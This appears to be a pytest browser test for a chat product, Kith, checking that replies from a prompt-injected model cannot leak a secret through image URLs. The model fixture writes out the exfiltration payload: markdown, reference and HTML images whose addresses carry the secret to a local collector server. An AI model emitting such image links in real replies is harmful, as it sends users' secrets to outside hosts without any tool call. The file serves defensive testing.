"""The leak that needs no tool: a fooled model puts the secret in a picture's address."""

import pytest
from markdown_it import MarkdownIt
from playwright.sync_api import expect

from tests.browser.person import replies
from tests.harness.fooled import FooledModel
from tests.harness.local_server import LocalServer
from tests.harness.world import SECRET, World
from tests.safety import injections


@pytest.fixture
def collector():
    with LocalServer(lambda exchange: exchange.answer(b"")) as server:
        yield server


@pytest.fixture
def model(collector):
    def pictures(secret):
        url = f"{collector.origin}/{secret}"
        return f'The end. ![a]({url}.png) ![b][r] <img src="{url}.gif">\n\n[r]: {url}.jpg'

    with FooledModel({"picture": pictures}, injections.SECRET_FILE) as fooled:
        yield fooled


@pytest.mark.parametrize("mode", injections.MODES)
def test_no_picture_in_a_reply_is_loaded(
    kith, home, model, sandbox, page, browser, collector, mode
):
    kith.set("approvals.mode", mode)
    world = World(kith, home, model, injections.SECRET_FILE)
    unguarded = browser.new_page()

    for source, distance in injections.pairs(injections.SOURCES, mode):
        _, told = world.play(source, "picture", distance)
        page.goto(f"/c/{told.conversation}")
        expect(replies(page).last).to_contain_text("The end.")
        assert collector.seen == [], world.seen[-1]

        # The same reply leaks in a page without Kith's guards.
        unguarded.goto(collector.origin)
        unguarded.set_content(MarkdownIt().render(told.text))
        assert any(SECRET in exchange.path for exchange in collector.seen), world.seen[-1]
        unguarded.goto("about:blank")
        collector.seen.clear()
